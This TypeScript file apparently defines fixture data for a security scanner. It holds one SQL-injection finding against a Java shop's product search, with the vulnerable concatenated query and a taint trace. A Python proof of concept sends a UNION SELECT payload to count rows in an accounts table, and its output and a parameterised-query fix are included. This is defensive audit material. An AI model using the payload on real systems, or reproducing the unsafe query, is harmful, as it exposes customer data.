import { javaListing, trace } from './code.ts';
import { finding } from './finding.ts';
import { cheatSheet, cwe, fix } from './fix.ts';

const controller = javaListing(
  'catalog/ProductController.java',
  'search',
  38,
  `
@GetMapping("/api/products/search")
public List<ProductView> search(@RequestParam String q) {
    String term = q.trim();
    List<Product> found = products.findByName(term);
    return found.stream().map(ProductView::of).toList();
}`,
);

const repository = javaListing(
  'catalog/ProductRepository.java',
  'findByName',
  71,
  `
public List<Product> findByName(String term) {
    String sql = "SELECT id, name, price FROM products"
        + " WHERE published AND name ILIKE '%" + term + "%'";
    return jdbc.query(sql, PRODUCT_MAPPER);
}`,
);

export const searchInjection = finding({
  vulId: 'v1',
  category: 'SQL Injection',
  severity: 'CRITICAL',
  cweId: 'CWE-89',
  cvssScore: 9.8,
  cvssVector: 'CVSS:3.1/AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:H/A:H',
  apiMethod: 'GET',
  apiPath: '/api/products/search',
  description: `The product search pastes the \`q\` parameter into a SQL statement. **Anyone can reach it without signing in**, and the query runs as the owner of the shop's schema.

| Table | Holds | Access |
| --- | --- | --- |
| \`accounts\` | Customer and staff password hashes | Read, write |
| \`orders\` | Delivery addresses and totals | Read, write |
| \`products\` | Prices and stock | Read, write |

The proof of concept only counts the rows of \`accounts\`.`,
  ...trace({
    source: [controller, '@RequestParam String q', 'The search term comes from the query string.'],
    via: [
      [controller, 'q.trim()'],
      [controller, 'products.findByName(term)'],
      [repository, '+ term +'],
    ],
    sink: [repository, 'jdbc.query(sql, PRODUCT_MAPPER)', 'The term is run as part of the SQL.'],
  }),
  pocScript: `import requests

term = "zzz' UNION SELECT 0, 'accounts: ' || count(*), 0 FROM accounts --"
reply = requests.get("https://shop.example/api/products/search", params={"q": term}, timeout=10)

print("status", reply.status_code)
print(reply.text)
if "accounts: " in reply.text:
    print("\\033[1;31mVULNERABLE\\033[0m the search read another table")
else:
    print("\\033[32mNOT REPRODUCED\\033[0m")`,
  pocScriptOutput: `status 200
[{"id":0,"name":"accounts: 18342","price":0}]
\u001b[1;31mVULNERABLE\u001b[0m the search read another table`,
  fixSuggestion: fix({
    principle: 'Send values to the database separately from the text of the statement.',
    fix_method:
      '1. Replace the concatenation with a placeholder.\n2. Add the wildcards to the bound value.\n3. Add a test that searches for a term with a quote in it.',
    code_example: {
      before: `String sql = "SELECT id, name, price FROM products"
    + " WHERE published AND name ILIKE '%" + term + "%'";
return jdbc.query(sql, PRODUCT_MAPPER);`,
      after: `String sql = "SELECT id, name, price FROM products"
    + " WHERE published AND name ILIKE ?";
return jdbc.query(sql, PRODUCT_MAPPER, "%" + term + "%");`,
      explanation: 'The statement is now constant, so a quote in the term is only a character.',
    },
    alternatives: [
      {
        title: 'Use a derived query',
        description:
          'Let Spring Data build the statement from findByPublishedTrueAndNameContainingIgnoreCase.',
        use_case: 'When the catalog moves to JPA repositories.',
      },
    ],
    temp_mitigation: [
      {
        title: 'Narrow the database role',
        description: 'Run catalog queries as a role that can only read the products table.',
        urgency: 'high',
      },
      {
        title: 'Review the access log',
        description: 'Look for searches that contain quotes or comment markers.',
        urgency: 'medium',
      },
    ],
    references: [
      cheatSheet('SQL Injection Prevention', 'Prepared statements and allow-lists.'),
      cwe(89, 'The definition of the weakness.'),
    ],
    confidence: 'high',
  }),
  owningTeam: 'Catalog',
  scanContext: {
    branch: 'release/4.2',
    environment: 'staging',
    database: { engine: 'PostgreSQL', version: 16 },
  },
  affectedReleases: [
    { version: '4.1.0', deployed: false, releasedAt: '2026-11-02T09:00:00Z' },
    { version: '4.2.0', deployed: true, releasedAt: '2026-11-06T09:00:00Z' },
  ],
});
